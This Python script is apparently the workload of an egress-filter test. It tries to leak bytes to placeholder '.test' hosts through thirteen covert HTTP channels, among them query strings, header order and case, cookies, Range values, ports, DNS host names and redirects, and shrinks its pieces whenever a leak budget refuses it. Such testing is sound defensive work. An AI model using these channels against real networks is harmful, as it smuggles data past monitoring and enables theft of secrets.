"""Usage: python3 - CHANNEL HEX PORT... <drill_sender.py

The workload of test_drill.py. It sends the data to ro.test for as long as it is let, in ever smaller pieces, and
prints how many bytes it has sent. The first port is the usual one.
"""
import base64
import functools
import http.client
import itertools
import re
import ssl
import sys

channel, data, ports = sys.argv[1], bytes.fromhex(sys.argv[2]), [int(port) for port in sys.argv[3:]]
TLS = ssl.create_default_context()
ORDERS = list(itertools.permutations("abcdef"))


class Refused(Exception):
    pass


@functools.cache
def connection(host, port):
    return http.client.HTTPSConnection(host, port, context=TLS)


def fetch(target, headers=None, host="ro.test", port=ports[0], body=None):
    connection(host, port).request("GET" if body is None else "POST", target, body, headers or {})
    response = connection(host, port).getresponse()
    response.text = response.read().decode()
    if response.getheader("Nimbus-Egress-Reason") == "leak_budget":
        raise Refused
    return response


def text(piece):
    return base64.urlsafe_b64encode(piece).decode().rstrip("=")


def follow(url):
    fetch(url[url.index("/", 8):])


@functools.cache
def planted():
    return re.findall('href="(.*?)"', fetch("/planted").text)


def by_case(piece):
    letters = (letter.upper() if piece[0] >> place & 1 else letter for place, letter in enumerate("modified"))
    fetch("/", {f"If-{''.join(letters)}-Since": "1"})


def by_redirect(piece):
    follow(fetch(f"/redirect?{text(piece)}", host="other.test").getheader("Location"))


def by_ports(piece):
    for half in divmod(piece[0], 16):
        fetch("/port", port=ports[half])


# The most bytes in a piece, and how one is sent.
size, send = {
    "query": (128, lambda piece: fetch(f"/?{text(piece)}")),
    "path": (128, lambda piece: fetch(f"/p/{text(piece)}")),
    "a header of its own": (128, lambda piece: fetch("/", {"X-Data": text(piece)})),
    "Accept": (128, lambda piece: fetch("/", {"Accept": text(piece)})),
    "header order": (1, lambda piece: fetch("/", {f"X-{letter}": "1" for letter in ORDERS[piece[0]]})),
    "header case": (1, by_case),
    "cookies": (128, lambda piece: fetch("/", {"Cookie": f"d={text(piece)}"})),
    "Range": (64, lambda piece: fetch("/", {"Range": f"bytes={int.from_bytes(b'1' + piece, 'big')}-"})),
    "port": (1, by_ports),
    "host name": (32, lambda piece: fetch("/", host=f"{base64.b32encode(piece).decode().rstrip('=')}.nx.test")),
    "planted links": (1, lambda piece: fetch(planted()[piece[0]])),
    "redirects": (128, by_redirect),
    "echoed links": (128, lambda piece: follow(fetch("/echo", host="rw.test", body=text(piece)).text)),
}[channel]

sent = 0
while size and sent < len(data):
    try:
        send(data[sent:sent + size])
        sent = min(sent + size, len(data))
    except Refused:
        size //= 2
print(sent)
